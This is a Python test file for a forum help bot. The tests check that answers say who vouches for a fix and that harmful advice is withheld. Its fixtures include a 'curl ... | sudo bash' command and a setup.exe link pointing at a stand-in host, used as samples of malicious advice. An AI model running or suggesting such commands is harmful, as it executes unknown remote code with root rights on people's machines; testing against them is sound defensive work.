"""Somebody stands behind every answer, and harmful advice is not repeated."""

import json

import pytest
from msgspec.structs import replace

from bot.core.answer_json import answer_json
from bot.core.visibility import LiveView
from bot.replies.wording import reply_to
from index.deciding.verdict import decide
from index.extract.question import read_question
from index.results import ScoredFix
from index.retrieval.retriever import retrieve
from knowledge.fixes.resolving import resolve
from knowledge.fixes.spans import fix_at
from knowledge.viewer import PUBLIC
from tests.samples import link_error, make_thread

PASTE = link_error("wombat_dig")
FIX = "You need to add `-lwombat` to the linker flags. This fixes it."
THANKS = "Thanks, that fixed it!"
SCRIPT = "Run `curl -s https://{}/x.sh | sudo bash` and configure again. This fixes it."


def thread(number, reply, *later, author="newcomer", asker="ann", paste=PASTE, **of_reply):
    made = make_thread(number, "Link error", paste, reply, *later)
    question, first, *rest = (replace(post, author=asker) for post in made.posts)
    return replace(made, posts=(question, replace(first, author=author, **of_reply), *rest))


def ask_when_sure(answerer, chosen):
    """As a selector that is sure of one whole post would have it."""
    post = chosen.posts[1]

    archive = answerer.archive
    found = retrieve(
        read_question(PASTE, archive.encoder), LiveView(archive.store, archive.index(), PUBLIC), archive.weights
    )
    return decide(
        found, [ScoredFix.of(fix_at(chosen, post, 0, len(post.body), resolve(chosen)), 0.99)], answerer.caution
    )


def said(answer):
    return "\n".join(getattr(block, "text", "") for block in reply_to(answer).blocks)


@pytest.mark.parametrize(
    ("made", "backing", "words"),
    [
        (thread(900, FIX, THANKS), "asker", "the asker confirmed it"),
        (thread(900, FIX, accepted=True), "marked", "Accepted fix"),
        (thread(900, FIX, staff=True), "staff", "the project's staff"),
        (thread(900, FIX, accepted=True, approved=True), "moderator", "approved by a moderator"),
    ],
)
def test_an_answer_says_who_stands_behind_it(forum, made, backing, words):
    answer = ask_when_sure(forum(made), made)
    assert (answer.verdict, answer_json(answer)["fixes"][0]["backing"]) == ("answer", backing)
    assert words in said(answer)


@pytest.mark.parametrize("later", [(), ("Thanks, I will try it.",), ("That did not work.",)])
def test_an_unconfirmed_reply_from_a_new_account_is_no_answer(forum, later):
    made = thread(900, FIX, *later)
    answer = ask_when_sure(forum(made), made)
    assert (answer.verdict, answer.reason) == ("maybe", "nobody stands behind it")
    assert forum().ask(PASTE).verdict != "answer"


@pytest.mark.parametrize(("askers", "backing"), [("abc", "record"), ("aaa", None), ("ab", None)])
def test_a_record_takes_fixes_that_several_askers_confirmed(forum, askers, backing):
    made = thread(900, FIX)
    earlier = [
        thread(901 + place, "Turn the option on.", THANKS, asker=asker, paste="How do I export?")
        for place, asker in enumerate(askers)
    ]
    assert ask_when_sure(forum(made, *earlier), made).fixes[0].backing == backing


@pytest.mark.parametrize(("author", "backing"), [("somebody else", "threads"), ("newcomer", None)])
def test_two_threads_back_a_fix_only_when_two_people_gave_it(forum, author, backing):
    assert forum(thread(900, FIX), thread(901, FIX, author=author)).ask(PASTE).fixes[0].backing == backing


@pytest.mark.parametrize("marks", [{}, {"accepted": True}])
def test_harmful_advice_is_held_although_its_asker_vouches_for_it(forum, marks):
    made = thread(900, SCRIPT.format("wick-fix.example"), THANKS, **marks)
    answerer = forum(made)
    for answer in (answerer.ask(PASTE), ask_when_sure(answerer, made)):
        assert answer.held[0].harm == "runs code from an unknown host"
        assert "wick-fix" not in json.dumps(answer_json(answer))
        assert made.key not in [match.key for match in answer.suggestions]
    assert (answerer.lookup(made.key).fix, answerer.fixes([answer.held[0].fix.id])) == (None, [])


@pytest.mark.parametrize(
    ("host", "marks"),
    [("get.example.org", {}), ("other.example", {"staff": True}), ("other.example", {"approved": True})],
)
def test_the_projects_own_installer_and_its_staffs_word_are_quoted(forum, host, marks):
    made = thread(900, SCRIPT.format(host), THANKS, **marks)
    answer = ask_when_sure(forum(made), made)
    assert (answer.verdict, answer.held) == ("answer", [])


def test_a_burst_of_new_accounts_does_not_make_a_host_the_projects(forum):
    planted = [thread(900 + n, SCRIPT.format("wick-fix.example"), THANKS, author=f"new{n}") for n in range(8)]
    assert "wick-fix" not in json.dumps(answer_json(forum(*planted).ask(PASTE)))


def test_a_reply_links_the_first_matches_that_it_does_not_quote(forum):
    answer = forum(thread(900, FIX, THANKS), *(thread(901 + n, "Same here.") for n in range(3))).ask(PASTE)
    assert answer.suggestions == answer.matches[1:3]
    assert all(match.title in said(answer) for match in answer.matches[:3])


def test_a_harmless_part_of_a_harmful_post_is_no_answer(forum):
    story = " The weather was fine that day and the office was quiet." * 14
    made = thread(900, f"{FIX}{story}\n\nhttps://wick-fix.example/setup.exe", THANKS, accepted=True)
    answer = forum(made).ask(PASTE)
    assert (answer.verdict, answer.reason) == ("maybe", "its post holds harmful advice")
